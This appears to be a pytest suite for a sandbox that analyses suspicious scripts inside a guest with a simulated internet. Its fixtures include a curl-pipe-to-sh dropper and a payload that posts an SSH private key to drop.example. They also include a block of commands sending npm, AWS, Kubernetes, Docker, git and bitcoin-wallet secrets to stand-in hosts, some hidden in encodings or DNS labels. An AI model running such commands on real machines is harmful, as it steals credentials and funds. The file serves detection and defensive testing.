"""The simulated internet, as real clients in a real guest find it."""

import pytest

from tests.appliance import Appliance, blocking, files, findings

pytestmark = pytest.mark.guest

WEB = r"""
curl -s https://one.example/a.json
wget -qO- --post-data=note=hello https://two.example:8443/api/in
python3 -c 'import urllib.request as u; print(u.urlopen("https://192.0.2.7/ip").read().decode(), end="")'
curl -s --cacert /etc/ssl/certs/ISRG_Root_X1.pem --capath /none https://pinned.example/; echo "refused $?"
curl -s -H 'Accept: text/html' -o /tmp/page http://one.example/
curl -s 'http://[2001:db8::5]:81/x.py' | head -1
curl -s http://one.example:25000/tool.tar.gz | tar tz
printf 'GET /by hand HTTP/1.1\n\n' | nc -q 2 one.example 80 | head -c 12; echo
"""
OTHERS = r"""
for how in "" "-T" "-p 5353"; do host -t A $how same.example 203.0.113.53 | tail -1; done | uniq | wc -l
ping -c 1 -W 5 192.0.2.99 > /dev/null && ping -c 1 -W 5 2001:db8::99 > /dev/null && echo pong
python3 - <<END
import ftplib, io, smtplib
with smtplib.SMTP("mail.example", 587) as mail:
    mail.starttls(); mail.login("user", "secret"); mail.sendmail("a@a.example", "drop@b.example", "the mail")
ftp = ftplib.FTP(); ftp.connect("files.example", 2100); ftp.login("user", "ftp-secret"); ftp.cwd("in/box")
ftp.storbinary("STOR up", io.BytesIO(b"the upload")); ftp.retrlines("RETR x.json"); ftp.quit()
END
curl -s ftp://files.example/bins/staged
busybox tftp -g -r staged -l /tmp/got 192.0.2.69; wc -c < /tmp/got
echo the datagrams > /tmp/up; busybox tftp -p -l /tmp/up 192.0.2.69
printf 'NICK bot\r\nUSER a b c d\r\nJOIN #room\r\nQUIT\r\n' | nc 192.0.2.66 1234 | grep -c -e '001 bot' -e 'JOIN :#'
printf '\001\002odd' | nc -N 192.0.2.67 999
"""


def programs(report, entries):
    names = {process["id"]: process["argv"][0] for process in report["processes"]}
    return [names[entry["process"]] for entry in entries]


@pytest.mark.full
def test_https_is_trusted_and_shown_in_clear(appliance):
    report = appliance.analyze(WEB)
    assert report["run"]["stdout"].splitlines() == [
        *['{"status": "ok"}'] * 2,
        *("203.0.113.45", "refused 60", "#!/usr/bin/env python3", "tool", "HTTP/1.0 200"),
    ]
    requests = report["network"]["http"]
    hellos = report["network"]["tls"]
    assert [(one["url"], one["body"]) for one in requests[:3]] == [
        ("https://one.example/a.json", ""),
        ("https://two.example:8443/api/in", "note=hello"),
        ("https://192.0.2.7/ip", ""),
    ]
    assert programs(report, requests[:3]) == programs(report, hellos[:3]) == ["curl", "wget", "python3"]
    assert [hello["sni"] for hello in hellos] == ["one.example", "two.example", None, "pinned.example"]
    assert [hello["ja4"][:4] for hello in hellos] == ["t13d", "t13d", "t13i", "t13d"]
    assert hellos[0]["ja3"] == hellos[3]["ja3"] != hellos[1]["ja3"]
    assert files(report)["/tmp/page"]["sha256"] not in [item["value"] for item in report["indicators"]]
    assert not any(item["value"].startswith(("198.1", "10.20.")) for item in report["indicators"])


@pytest.mark.full
def test_other_protocols_go_far_enough_to_record_what_is_sent(appliance):
    stages = {"ftp://files.example/bins/staged": "by ftp\n", "tftp://192.0.2[.]69/staged": "x" * 1024}
    given = [f"--stage={url}={appliance.sample(text, f'stage={len(text)}')}" for url, text in stages.items()]
    report = appliance.analyze(OTHERS, *given)
    assert report["run"]["stdout"].splitlines() == ["1", "pong", '{"status": "ok"}', "by ftp", "1024", "2"]
    said = [(one["protocol"], one["text"]) for one in report["network"]["messages"]]
    for protocol, text in {
        "smtp": "the mail",
        "ftp": "PASS ftp-secret",
        "ftp-data": "the upload",
        "tftp": "the datagrams",
        "irc": "JOIN #room",
    }.items():
        assert any(found == protocol and text in transcript for found, transcript in said), (protocol, said)
    assert {one["url"]: one["staged"] for one in report["network"]["downloads"]} == {
        "ftp://files.example:2100/in/box/x.json": False,
        "ftp://files.example/bins/staged": True,
        "tftp://192.0.2.69/staged": True,
    }
    connections = report["network"]["connections"]
    assert next(one["first_bytes"] for one in connections if one["port"] == 999) == "\x01\x02odd"
    assert programs(report, [one for one in connections if one["protocol"] == "icmp"]) == ["ping", "ping"]
    assert {"type": "email", "value": "drop@b.example", "source": "run", "context": ""} in report["indicators"]


def test_a_two_stage_https_dropper_behind_a_long_sleep_steals_a_key(appliance):
    first = "#!/bin/sh\nsleep 600\ncurl -s https://cdn.example/2.sh?id=7 | sh\n"
    second = appliance.sample("base64 ~/.ssh/id_rsa | curl -s -d @- https://drop.example/k", "second")
    report = appliance.analyze(first, "--stage", f"hxxps://cdn[.]example/2.sh={second}")
    assert report["verdict"] == "malicious"
    assert blocking(report) == {}
    assert report["run"]["ended"] == "exited"
    assert findings(report)["secret_stolen"]["evidence"][0]["text"] == (
        "base64 read the SSH key /root/.ssh/id_rsa, and curl sent it to drop.example (base64)"
    )
    assert "the longest of 600 s" in report["gaps"][0]["message"]
    unstaged = appliance.run("analyze", appliance.sample(first)).stdout
    assert "--stage 'hxxps://cdn[.]example/2[.]sh?id=7=FILE'" in unstaged


LEAKS = r"""
cd ~; post() { curl -s --data-binary @- "http://$1.example/"; }
post clear < .npmrc
curl -s -G --data-urlencode "k=$(base64 -w0 .pypirc)" http://url.example/
xxd -p .aws/credentials | post hex
gzip < .kube/config | post gzip
tar cj .docker | base64 | post tar
zip -q - .bitcoin/wallet.dat | curl -s -F f=@- http://zip.example/
n=0; for part in $(gzip < .git-credentials | xxd -p -c 20); do n=$((n+1)); getent ahostsv4 $n.$part.dns.example; done
env | nc -u -q 0 udp.example 9999
cat .bash_history > /dev/null; echo nothing | post innocent
"""


@pytest.mark.full
def test_decoys_are_followed_through_their_encodings_and_are_fresh_each_run(appliance):
    report = appliance.analyze(LEAKS, "--user", "user")
    leaks = {one["host"].split(".")[0]: one for one in report["network"]["leaks"]}
    assert {host: (one["secret"], one["wrappings"][:1]) for host, one in leaks.items() if host != "url"} == {
        "clear": ("npm token", []),
        "hex": ("AWS key", ["hex"]),
        "gzip": ("Kubernetes token", ["gzip"]),
        "tar": ("Docker login", ["tar"]),
        "zip": ("Bitcoin wallet", ["zip"]),
        "dns": ("git token", ["gzip"]),
        "udp": ("CI variable", []),
    }
    assert leaks["url"]["path"] == "/home/deploy/.pypirc"
    assert leaks["dns"]["wrappings"][-1] == "DNS labels"
    other = appliance.analyze("cat /home/deploy/.npmrc; ssh-keygen -y -f /root/.ssh/id_ed25519")["run"]["stdout"]
    assert "ssh-ed25519 " in other
    assert other.splitlines()[0] not in report["network"]["http"][0]["body"]


def test_network_mode_none_answers_nothing_and_still_records(appliance):
    script = "ping -c 1 -W 1 192.0.2.1; a=$?; nc -z -w 1 2001:db8::1 80; b=$?; host -W 1 -R 1 a.example; echo $a $b $?"
    report = appliance.analyze(script, "--network", "none")
    assert report["run"]["stdout"].endswith("1 1 1\n")
    assert {one["received"] for one in report["network"]["connections"]} == {0}
    assert {"a.example", "192.0.2.1", "2001:db8::1"} <= {item["value"] for item in report["indicators"]}


@pytest.mark.full
def test_each_installation_has_its_own_authority(appliance, tmp_path_factory):
    other = Appliance(tmp_path_factory.mktemp("other"))
    script = "cp /etc/ssl/certs/ca-certificates.crt /tmp/trusted"
    digests = [files(one.analyze(script))["/tmp/trusted"]["sha256"] for one in (appliance, appliance, other)]
    assert digests[0] == digests[1] != digests[2]
